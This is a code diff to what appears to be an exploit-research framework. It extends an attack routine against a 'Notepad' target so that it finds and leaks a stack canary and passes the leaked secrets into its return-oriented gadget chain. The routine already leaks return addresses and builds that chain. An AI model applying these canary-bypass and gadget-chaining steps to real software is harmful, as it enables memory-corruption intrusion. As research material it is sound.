@@ -8,6 +8,7 @@ detour is taken for the system call that it stands for.
 import time
 
 from rewritelab.attacks import relay
+from rewritelab.attacks.canary import find_canary, leak_canary
 from rewritelab.attacks.flow import explore
 from rewritelab.attacks.model import Attack, Attacker, Goal
 from rewritelab.attacks.survey import PAGE_SIZE, WORD, Layout, survey
@@ -71,11 +72,14 @@ class _LeakedCode(Code):
 
 def _run(attacker: Attacker) -> None:
     layout = survey(attacker)
+    canary = find_canary(attacker, layout, DRAFT)
     gap = relay.return_gap(Code(attacker.copy, layout.base), layout, DRAFT.owner)
 
     target = Notepad(attacker.connect())
     target.edit()
     live = relay.leak_return_address(attacker, target, layout)
+    canary = leak_canary(attacker, target, canary)
+    secrets = canary.secrets(live) if canary else ()
     pointer = live.base + live.return_site
 
     with attacker.attempting("read the code"):
@@ -91,7 +95,7 @@ def _run(attacker: Attacker) -> None:
 
     with attacker.attempting("find gadgets"):
         starts = flow.starts(relay.in_bodies(live))
-        chain = relay.relay_chain(attacker, code, starts, live.span("saved_note"))
+        chain = relay.relay_chain(attacker, code, starts, live.span("saved_note"), secrets=secrets)
     relay.report_chain(attacker, "find gadgets", chain, live)
 
     code.await_latency()
